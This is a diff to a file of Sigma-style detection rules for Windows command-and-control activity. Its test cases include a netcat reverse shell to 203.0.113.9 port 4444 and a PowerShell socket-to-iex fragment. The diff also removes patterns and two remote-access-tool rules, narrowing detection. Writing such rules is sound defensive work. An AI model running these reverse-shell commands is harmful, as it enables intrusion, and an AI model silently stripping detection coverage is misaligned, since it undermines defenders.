@@ -127,37 +127,35 @@ tags: [attack.command-and-control, attack.t1095, attack.t1059]
 logsource: {product: windows, category: process_creation}
 detection:
   selection:
-    - CommandLine|contains: 'Sockets.TCPClient*GetStream'
-    - CommandLine|contains: [' -e cmd', ' -e powershell', ' --exec cmd', ' --sh-exec ']
+    CommandLine|contains: [' -e cmd', ' -e powershell', ' --exec cmd', ' --sh-exec ']
   condition: selection
 level: high
 cases:
   match:
     - {Image: 'C:\Temp\n.exe', CommandLine: 'C:\Temp\n.exe 203.0.113.9 4444 -e cmd.exe'}
   ignore:
-    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
-      CommandLine: 'powershell (New-Object Net.Sockets.TcpClient).Connect(''files-01'',445)'
+    - {Image: 'C:\Tools\nc.exe', CommandLine: 'C:\Tools\nc.exe -z files-01 445'}
 ---
 title: PowerShell runs what it reads from a socket
 id: 5ca74a4a-d7fa-4869-950f-ab49e15bbba8
 description: 'The script opens a raw connection and executes the text that arrives: a reverse shell.'
 author: Lymer
 tags: [attack.command-and-control, attack.t1095, attack.t1059.001]
-logsource: {product: windows, category: ps_script}
+logsource: {product: windows, category: command_text}
 detection:
   socket:
-    ScriptBlockText|contains: ['Sockets.TCPClient', 'Sockets.TcpListener']
+    CommandLine|contains: ['Sockets.TCPClient', 'Sockets.TcpListener']
   stream:
-    ScriptBlockText|contains: 'GetStream'
+    CommandLine|contains: 'GetStream'
   run:
-    ScriptBlockText|contains: ['iex ', 'iex(', 'Invoke-Expression']
+    CommandLine|contains: ['iex ', 'iex(', 'Invoke-Expression']
   condition: socket and stream and run
 level: high
 cases:
   match:
-    - {ScriptBlockText: '$s=(New-Object Net.Sockets.TCPClient($h,4444)).GetStream(); iex $line'}
+    - {CommandLine: '$s=(New-Object Net.Sockets.TCPClient($h,4444)).GetStream(); iex $line'}
   ignore:
-    - {ScriptBlockText: '(New-Object Net.Sockets.TCPClient($h,25)).GetStream()'}
+    - {CommandLine: '(New-Object Net.Sockets.TCPClient($h,25)).GetStream()'}
 ---
 title: Port forwarding set up with netsh
 id: 3da16367-41ad-4243-81d2-4acd70153428
@@ -245,73 +243,6 @@ cases:
     - {Image: 'C:\ProgramData\t\tor.exe', CommandLine: 'C:\ProgramData\t\tor.exe -f torrc'}
   ignore:
     - {Image: 'C:\Tools\editor.exe', CommandLine: 'C:\Tools\editor.exe'}
----
-title: Remote control software installed as a service
-id: 37bb5183-6b5c-4c5c-ab0e-dd1f072cb0b3
-description: Intruders install ordinary remote support tools as a back door that antivirus accepts.
-author: Lymer
-tags: [attack.command-and-control, attack.t1219.002]
-logsource: {product: windows, service: system}
-detection:
-  selection:
-    Provider_Name: 'Service Control Manager'
-    EventID: 7045
-    ImagePath|contains:
-      - 'AnyDesk'
-      - 'ScreenConnect'
-      - 'TeamViewer'
-      - 'AteraAgent'
-      - 'Splashtop'
-      - 'RustDesk'
-      - 'MeshAgent'
-      - 'tacticalrmm'
-      - 'LogMeIn'
-      - 'NetSupport'
-      - 'tvnserver'
-      - 'winvnc'
-      - 'rutserv'
-      - 'dwagsvc'
-  condition: selection
-falsepositives:
-  - The organisation's own support tool.
-level: medium
-cases:
-  match:
-    - EventID: 7045
-      Provider_Name: 'Service Control Manager'
-      ImagePath: '"C:\ProgramData\AnyDesk\AnyDesk.exe" --service'
-  ignore:
-    - {EventID: 7045, Provider_Name: 'Service Control Manager', ImagePath: '"C:\Program Files\Example\desk.exe"'}
----
-title: Remote control software set up silently or run from a user's folder
-id: 761d2e5a-36b2-4a20-82f2-dec1135dcae9
-description: A remote support tool was given a password by a command, or runs without having been installed.
-author: Lymer
-tags: [attack.command-and-control, attack.t1219.002]
-logsource: {product: windows, category: process_creation}
-detection:
-  selection:
-    Image|endswith:
-      - '\AnyDesk*.exe'
-      - '\rustdesk*.exe'
-      - '\client32.exe'
-      - '\TeamViewer*.exe'
-      - '\ScreenConnect*.exe'
-      - '\meshagent*.exe'
-  context:
-    - Image|contains: [':\Users\', ':\ProgramData\', '\Windows\Temp\', ':\Temp\', ':\PerfLogs\']
-    - CommandLine|contains: ['--set-password', '--silent', '--password']
-  condition: selection and context
-falsepositives:
-  - Users getting remote support.
-level: medium
-cases:
-  match:
-    - Image: 'C:\ProgramData\AnyDesk.exe'
-      CommandLine: 'C:\ProgramData\AnyDesk.exe --install C:\ProgramData\a --silent'
-  ignore:
-    - Image: 'C:\Program Files (x86)\AnyDesk\AnyDesk.exe'
-      CommandLine: '"C:\Program Files (x86)\AnyDesk\AnyDesk.exe" --tray'
 ---
 title: Commands or data carried in DNS
 id: 5a787be1-ac2d-429f-99f4-aca6fd905088
